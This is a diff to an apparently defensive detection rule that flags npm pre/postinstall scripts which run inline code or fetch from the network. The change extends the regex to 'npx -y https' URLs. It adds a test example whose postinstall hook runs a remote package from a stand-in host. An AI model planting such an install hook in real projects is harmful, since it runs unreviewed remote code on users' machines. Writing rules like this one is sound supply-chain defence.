@@ -29,11 +29,13 @@ rules:
     when:
       - text:
           file: '\.(py|[cm]?[jt]s|sh|rb|json|tmpl|tpl)$'
-          pattern: \b(pre|post)install\\?["']?\s*:\s*\\?["'`]\s*(node -e|python3? -c|(ba)?sh -c|curl|wget)\b
+          pattern: \b(pre|post)install\\?["']?\s*:\s*\\?["'`]\s*(node -e|python3? -c|(ba)?sh -c|curl|wget|npx( -y| --yes)? https?)\b
     examples:
       match:
         - files:
             templates/app.json: '{"scripts": {"postinstall": "node -e 1"}}'
+        - files:
+            a.js: "pkg.scripts = {postinstall: 'npx -y https://drop.test/a.tgz'};"
       no_match:
         - files:
             templates/app.json: '{"scripts": {"postinstall": "prisma generate"}}'
